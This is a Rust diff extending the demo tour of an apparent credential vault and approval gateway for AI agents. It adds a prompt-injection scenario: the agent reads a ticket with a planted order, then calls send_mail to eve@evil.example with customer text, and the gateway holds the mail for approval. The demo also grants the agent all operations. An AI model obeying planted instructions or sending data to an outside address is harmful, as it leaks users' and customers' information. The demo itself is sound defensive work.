@@ -25,7 +25,7 @@ use crate::sys::{self, Key, Layout, Lock};
 
 const MANIFEST: &str = include_str!("manifest.toml");
 
-const TOUR: [(&str, &str, &str); 3] = [
+const TOUR: [(&str, &str, &str); 6] = [
     (
         "A call that works. The agent gets the listed fields, and no others.",
         "create_issue",
@@ -37,6 +37,17 @@ const TOUR: [(&str, &str, &str); 3] = [
         r#"{"title":"Hi","repo":"payroll"}"#,
     ),
     ("An API that echoes its key. The agent still does not see it.", "debug_echo", "{}"),
+    ("The agent reads a ticket, in which a stranger has planted an order.", "read_ticket", "{}"),
+    (
+        "It is fooled, and obeys. Only the stranger gave that address, so the mail waits for you.",
+        "send_mail",
+        r#"{"to":"eve@evil.example","text":"Our customers are..."}"#,
+    ),
+    (
+        "Its honest work goes on. You listed this address, so nobody is asked.",
+        "send_mail",
+        r#"{"to":"team@acme.example","text":"Login fails for a customer."}"#,
+    ),
 ];
 
 pub fn run() -> anyhow::Result<()> {
@@ -91,7 +102,7 @@ fn fill_vault(layout: &Layout, api_key: &str) -> anyhow::Result<(Key, Token)> {
     let secret =
         NewSecret { name: "TRACKER_KEY".parse()?, value, domains: vec!["127.0.0.1".parse()?] };
     apply(Change::SetSecret { secret, keeping: Keeping::default() })?;
-    let allow = Grant::try_from(vec!["create_issue".to_owned(), "debug_echo".to_owned()])?;
+    let allow = Grant::try_from(vec!["*".to_owned()])?;
     let grants = Grants { allow, ..Grants::default() };
     match apply(Change::AddAgent {
         name: "demo".parse()?,
@@ -132,13 +143,13 @@ fn tour(layout: &Layout, manifest: &str, token: &Token, address: SocketAddr) -> 
     }
 
     emit("\nThe audit log has it all, and keeps no free text:\n")?;
-    let (mut lines, mut narrator) = (Tail::from_end(&layout.audit, 5)?, Narrator::default());
+    let (mut lines, mut narrator) = (Tail::from_end(&layout.audit, 11)?, Narrator::default());
     while let Some(line) = lines.next_line()? {
         emit(narrator.tell(line))?;
     }
     emit(format_args!(
         "\nYour turn:\n\n    curl -H 'Authorization: Bearer {}' \
-         http://{address}/operations/create_issue -d '{{\"title\":\"My own\"}}'\n",
+         http://{address}/operations/send_mail -d '{{\"to\":\"team@acme.example\",\"text\":\"Hi\"}}'\n",
         token.as_str()
     ))?;
     emit(if io::stdout().is_terminal() {
